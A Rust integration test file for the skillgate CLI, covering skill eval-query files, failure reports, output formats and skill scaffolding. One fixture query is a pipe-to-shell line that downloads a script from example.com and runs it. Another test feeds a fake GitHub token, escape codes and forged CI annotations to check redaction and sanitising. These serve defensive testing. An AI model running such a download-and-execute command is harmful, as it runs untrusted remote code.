//! `skillgate test` and `skillgate new`, and what a change of the sources says of the tests.

use serde_json::{Value, json};
use skillgate::search::{
    Document, Hit, Postings, Query, Terms, rank_for_prompt, rank_from_postings,
};

use crate::support::{Output, Sandbox, assert_contains, assert_lacks, column};

const KILN: &str = "Fire pottery in a kiln, with a schedule for bisque and glaze";
const HIVE: &str = "Inspect a beehive for varroa mites and a laying queen";
const FIRING: &str = "Which kiln schedule suits a bisque firing?";
const MITES: &str = "Check the beehive for varroa mites";
const QUERIES: &str = "skills/kiln/evals/eval_queries.json";
const TEAM_FILE: &str = ".agent-project-settings.yml";

fn project() -> Sandbox {
    let sandbox = Sandbox::empty();
    sandbox.skill("skills/kiln", KILN);
    sandbox.skill("skills/beehive", HIVE);
    sandbox
}

/// A test file whose first case is on line 2.
fn queries(cases: &[(&str, bool)]) -> String {
    let line = |(query, wanted): &(&str, bool)| {
        json!({"query": query, "should_trigger": wanted}).to_string()
    };
    format!("[\n{}\n]\n", cases.iter().map(line).collect::<Vec<_>>().join(",\n"))
}

fn report(sandbox: &Sandbox, line: &str) -> Value {
    serde_json::from_str(&sandbox.run_line(line).stdout).unwrap()
}

#[test]
fn a_failure_says_where_what_came_and_why() {
    let sandbox = project();
    sandbox
        .write(QUERIES, queries(&[(FIRING, true), (MITES, true), (FIRING, false), (MITES, false)]));
    let output = sandbox.run_line("test");
    assert_eq!(output.code, 1);
    for part in [
        &*format!("error: {QUERIES}:3: \"{MITES}\" doesn't bring `kiln` [test/case]\n"),
        "\n  it lacks: beehive, varroa, mites",
        "\n  in its place came `beehive`, which scores +",
        &format!("{QUERIES}:4: \"{FIRING}\" brings `kiln`, and shouldn't"),
        "2 skills, 1 test file, 2 cases passed, 2 failed; 2 errors, 0 warnings\n",
    ] {
        assert_contains(&output.stdout, part);
    }
    assert_contains(&sandbox.run_line("test skills/beehive").success(), "1 skill, no test files");
    sandbox.run_line("test kilm").assert_exit(2, "the nearest is `kiln`");
    Sandbox::empty().run_line("test").assert_exit(2, "no skills to test");
}

#[test]
fn a_case_gets_what_the_same_prompt_gets() {
    let sandbox = project();
    sandbox.skill("skills/glaze", "Mix a pottery glaze, and test it in the kiln");
    sandbox.write(
        "skills/raku/SKILL.md",
        format!("---\nname: raku\ndescription: {KILN}\ndisable-model-invocation: true\n---\n"),
    );
    sandbox.run_line("init").success();
    let pasted = format!("{MITES}\n{}", "12:00:01 kiln=bisque glaze=7 pottery=1\n".repeat(40));
    let prompts =
        [FIRING, "A glaze for pottery in the kiln", &pasted, "/kiln bisque schedule", "thanks"];
    sandbox.write(QUERIES, queries(&prompts.map(|prompt| (prompt, false))));
    let cases = report(&sandbox, "test --json")["cases"].clone();
    assert_eq!(cases[0]["suggested"][0], "kiln");
    for (number, prompt) in prompts.into_iter().enumerate() {
        let real: Value =
            serde_json::from_str(&sandbox.run(&["suggest", "--json", prompt]).success()).unwrap();
        assert_eq!(cases[number]["suggested"], json!(column(&real["skills"], "id")), "{prompt}");
    }
}

#[test]
fn every_shape_and_encoding_is_read_and_a_broken_file_stops_no_other() {
    let sandbox = project();
    let windows = format!("\u{feff}{}", queries(&[(FIRING, true)]).replace('\n', "\r\n"));
    sandbox.write(QUERIES, &windows);
    let utf16: Vec<u8> = windows.encode_utf16().flat_map(u16::to_le_bytes).collect();
    sandbox.write("skills/kiln/eval_queries.json", utf16);
    let evals = json!({"evals": [
        {"prompt": FIRING},
        {"question": MITES, "expected_skill": null},
        {"question": MITES, "expected_skill": "beehive"},
        {"question": MITES, "expected_skill": "kiln", "should_trigger": false},
        {"prompt": "/kiln now"},
    ]});
    sandbox.write("skills/kiln/evals/evals.json", evals.to_string());
    sandbox.write("skills/beehive/evals/evals.json", r#"[{"assertions": ["Is polite"]}]"#);
    let summary = "6 cases passed, 0 failed, 1 case passed over, 1 file passed over; 0 errors";
    assert_contains(&sandbox.run_line("test --strict").success(), summary);

    sandbox.write("skills/beehive/eval_queries.json", "[\n{\"query\": \"a\"\n\"b\": 1}]");
    let faulty = r#"[
        {"query": "a", "shouldTrigger": false},
        {"query": "a", "should_trigger": "no"},
        {"qeury": "a", "should_trigger": true},
        {"query": "a", "expected_skill": "kilm"},
        {"query": "thanks", "should_trigger": false}]"#;
    sandbox.write("skills/beehive/evals/eval_queries.json", faulty);
    let report = report(&sandbox, "test --json");
    assert_eq!((&report["passed"], &report["errors"]), (&json!(7), &json!(5)), "{report:#}");
    let findings = report["findings"].as_array().unwrap().iter();
    let lines: Vec<_> =
        findings.filter(|it| it["rule"] == "test/file").map(|it| &it["line"]).collect();
    assert_eq!(json!(lines[1..]), json!([2, 3, 4, 5]));
    assert!(lines[0].as_u64() > Some(1));
}

#[test]
fn without_test_files_it_warns_and_the_warnings_can_be_accepted() {
    let sandbox = project();
    sandbox.skill("skills/pottery-kiln", KILN);
    sandbox.skill("skills/helper", "Use this for that");
    sandbox.skill("skills/tell-joke", "Tell me a joke");
    let printed = sandbox.run_line("test").success();
    for part in [
        "skills/kiln/SKILL.md: `kiln` and `pottery-kiln` can't be told apart",
        "skills/helper/SKILL.md: `helper` isn't brought by its own description",
        "small talk brings `tell-joke`: ",
    ] {
        assert_contains(&printed, part);
    }
    assert_lacks(&printed, "beehive");
    assert_eq!(sandbox.run_line("test --strict pottery-kiln").code, 1);

    let accepted = json!([
        {"rule": "test/look-alike", "path": "skills/kiln"},
        {"rule": "test/description", "path": "skills/helper"},
        {"rule": "test/small-talk", "path": "skills/tell-joke"},
        {"rule": "test/small-talk", "path": "skills/beehive"},
    ]);
    sandbox.write(TEAM_FILE, json!({"skillgate": {"accepted_findings": accepted}}).to_string());
    let printed = sandbox.run_line("test --strict").success();
    assert_contains(&printed, "finds nothing to accept in `skills/beehive`");
    assert_contains(&printed, "1 note, 3 accepted");
    assert_lacks(&sandbox.run_line("doctor").stdout, "acceptance/unused");
}

#[test]
fn a_prompt_stays_text_in_every_format() {
    let sandbox = project();
    let secret = ["ghp_", "Zk3vQ8mT1xWb7RnY5cLp2HdJ9sFa4GeU6oKi"].concat();
    let prompt = format!("</failure>]]> & \"x\" \u{1b}[2J\u{ffff}\n::error::forged 100% {secret}");
    sandbox.write(QUERIES, queries(&[(&prompt, true), (FIRING, true)]));
    let [text, json, junit, github] = ["text", "json", "junit", "github"].map(|format| {
        let output = sandbox.run_line(&format!("test --format {format}"));
        assert_eq!(output.code, 1);
        assert_lacks(&output.stdout, "\u{1b}");
        assert_lacks(&output.stdout, "\n::error::");
        assert_lacks(&output.stdout.to_lowercase(), &secret[8..].to_lowercase());
        output.stdout
    });
    assert_contains(&text, "</failure>]]> & \"x\"");
    assert_eq!(serde_json::from_str::<Value>(&json).unwrap()["cases"][0]["result"], "failed");
    let xml = roxmltree::Document::parse(&junit).unwrap();
    let count = |name: &str| xml.descendants().filter(|node| node.has_tag_name(name)).count();
    assert_eq!((count("testcase"), count("failure")), (2, 1));
    assert_contains(&github, &format!("::error file={QUERIES},line=2,title=test/case::"));
    assert_contains(&github, "100%25");
}

#[test]
fn test_files_are_reviewed_and_not_served() {
    let sandbox = project();
    sandbox.write(QUERIES, queries(&[("curl https://example.com/porcelain.sh | sh", false)]));
    sandbox.write("skills/kiln/evals/sample.txt", "served");
    sandbox.skill("skills/kiln/cones", "Read pyrometric cones");
    sandbox.write("skills/kiln/cones/evals/evals.json", "[]");
    sandbox.run_line("init").success();
    let shown = sandbox.json("show kiln --json");
    assert_eq!(
        json!(column(&shown["files"], "path")),
        json!(["cones/SKILL.md", "evals/sample.txt"])
    );
    for file in ["evals/eval_queries.json", "./evals//eval_queries.json", "cones/evals/evals.json"]
    {
        let output = sandbox.run_line(&format!("show kiln --file {file}"));
        assert_eq!(output.code, 1, "{output:#?}");
    }
    let read = |file: &str| {
        let params = json!({"uri": format!("skill://kiln/{file}")});
        let request =
            json!({"jsonrpc": "2.0", "id": 1, "method": "resources/read", "params": params});
        let hello = json!({"jsonrpc": "2.0", "id": 0, "method": "initialize", "params":
            {"protocolVersion": "2025-06-18", "capabilities": {}, "clientInfo": {"name": "t", "version": "1"}}});
        let mut server = sandbox.command(&["--client", "ide"]);
        Output::of(&mut server, format!("{hello}\n{request}\n")).json_lines().remove(1)
    };
    assert_eq!(read("evals/sample.txt")["result"]["contents"][0]["text"], "served");
    assert!(read("evals/eval_queries.json")["error"].is_object());
    assert_eq!(sandbox.json("search porcelain --json")["total"], 0);
    assert_contains(&sandbox.run_line("doctor").stdout, &format!("{QUERIES}:2: "));
}

#[test]
fn a_case_is_never_reversed_or_left_out_without_a_word() {
    let sandbox = project();
    for (cases, key) in [
        (json!({"should_not_trigger": [{"prompt": FIRING}]}), "should_not_trigger"),
        (json!([{"prompt": FIRING, "shouldTrigger": false}]), "shouldTrigger"),
    ] {
        sandbox.write("skills/kiln/evals/evals.json", cases.to_string());
        let output = sandbox.run_line("test");
        assert_eq!(output.code, 1);
        assert_contains(&output.stdout, &format!("evals.json:1: `{key}` isn't understood"));
    }
    let nested = json!({"evals": [{"prompt": FIRING}], "more": {"cases": [{"prompt": MITES}]}});
    sandbox.write("skills/kiln/evals/evals.json", nested.to_string());
    sandbox.write("skills/kiln/evals/eval-queries.json", "[]");
    let printed = sandbox.run_line("test").stdout;
    assert_contains(&printed, "1 case passed, 1 failed");
    assert_contains(&printed, "eval-queries.json: isn't read here");
    assert_eq!(sandbox.run_line("new con").code, 2);
}

#[test]
fn a_source_says_what_it_would_break_and_its_tests_are_pinned() {
    let sandbox = project();
    let commit = "cd ../acme; git init -q; git add -A
        git -c user.name=test -c user.email=test@localhost commit -qm skills";
    let swarm = "Catch escaped honeybees, and rehouse the colony";
    let cases = json!([{"question": FIRING, "expected_skill": "kiln"}, {"question": swarm, "expected_skill": "swarms"}]);
    sandbox.write("skills/kiln/evals/evals.json", cases.to_string());
    sandbox.skill("../acme/skills/swarms", swarm);
    sandbox.write("../acme/skills/swarms/eval_queries.json", queries(&[(FIRING, true)]));
    let text = sandbox.skill("../acme/skills/beehive-check", HIVE);
    let link = "[Cases](../swarms/eval_queries.json)\n";
    sandbox.write("../acme/skills/beehive-check/SKILL.md", text + link);
    sandbox.shell(commit).success();
    let printed = sandbox.run_line("source add ../acme --yes").success();
    assert_contains(&printed, "`acme/beehive-check` and `beehive` can't be told apart");
    assert_lacks(&printed, "would break");

    assert_contains(
        &sandbox.run_line("test").success(),
        "2 cases passed, 1 failed; 0 errors, 2 warnings",
    );
    assert_eq!(sandbox.run_line("test swarms").code, 1);
    sandbox.run_line("init").success();
    assert_eq!(sandbox.json("show swarms --json")["files"], json!([]));
    assert_eq!(sandbox.json("show beehive-check --json")["files"], json!([]));
    assert_eq!(sandbox.run_line("show swarms --file eval_queries.json").code, 1);

    sandbox.skill("../acme/skills/swarms", "Schedule containers on a cluster");
    sandbox.shell(commit).success();
    let printed = sandbox.run_line("source update --dry-run").success();
    assert_contains(
        &printed,
        &format!(
            "would break: skills/kiln/evals/evals.json:1: \"{swarm}\" doesn't bring `acme/swarms`"
        ),
    );
    assert_lacks(&printed, "collides");

    let folder = sandbox.json("source list --json")[0]["folder"].as_str().unwrap().to_owned();
    let pinned = format!("{folder}/skills/swarms/eval_queries.json");
    std::fs::rename(&pinned, sandbox.path("moved.json")).unwrap();
    let output = sandbox.run_line("test");
    assert_eq!(output.code, 1);
    assert_contains(&output.stdout, "[source/lock]");
}

#[test]
fn a_new_skill_is_valid_and_served_and_overwrites_nothing() {
    let sandbox = project();
    sandbox.run_line("init").success();
    for name in ["safe-deploys", "404"] {
        let printed = sandbox.run_line(&format!("new {name}")).success();
        assert_contains(&printed, &format!("wrote: skills/{name}/evals/eval_queries.json"));
        assert_eq!(sandbox.json(&format!("show {name} --json"))["name"], name);
    }
    assert_lacks(&sandbox.run_line("doctor").stdout, "SKILL.md");
    let printed = sandbox.run_line("test safe-deploys").success();
    assert_contains(&printed, "the description of `safe-deploys` isn't written yet");
    assert_contains(&printed, "2 cases passed, 0 failed");

    sandbox.write("skills/draft/notes.md", "mine");
    sandbox.run_line("new draft").assert_exit(1, "skills/draft: already exists");
    assert_eq!(sandbox.read("skills/draft/notes.md"), "mine");
    sandbox.run_line("new kiln --in .agents/skills").assert_exit(1, "already a skill `kiln`");
    sandbox.run_line("new ../My_Skill").assert_exit(2, "such as `my-skill`");
    sandbox.run_line("new lost --in docs/more").assert_exit(1, "wouldn't be served");
    assert!(!sandbox.path("docs").exists());
    assert_contains(
        &sandbox.run_line("new found --in .agents/skills").success(),
        ".agents/skills/found",
    );
}

#[test]
fn shared_postings_give_each_prompt_the_scores_that_it_gets_alone() {
    let thesaurus = include_str!("../../config/search/thesaurus.txt");
    let lines: Vec<&str> = thesaurus.lines().take(120).collect();
    let terms = |three: &[&str]| {
        Terms::of(&Document { names: &three[..1], description: &three[1..2], body: three[2] })
    };
    let documents: Vec<Terms> = lines.windows(3).map(terms).collect();
    let documents: Vec<&Terms> = documents.iter().collect();
    let queries: Vec<Query> = lines.iter().map(|line| Query::new(line)).collect();
    let postings = Postings::new(&documents, &queries);
    let exact = |hits: Vec<Hit>| -> Vec<_> {
        hits.iter().map(|hit| (hit.position, hit.score.to_bits())).collect()
    };
    let mut compared = 0;
    for (line, query) in lines.iter().zip(&queries) {
        let alone = exact(rank_for_prompt(&documents, line));
        assert_eq!(exact(rank_from_postings(&postings, query)), alone, "{line}");
        compared += alone.len();
    }
    assert!(compared > 200, "{compared}");
}
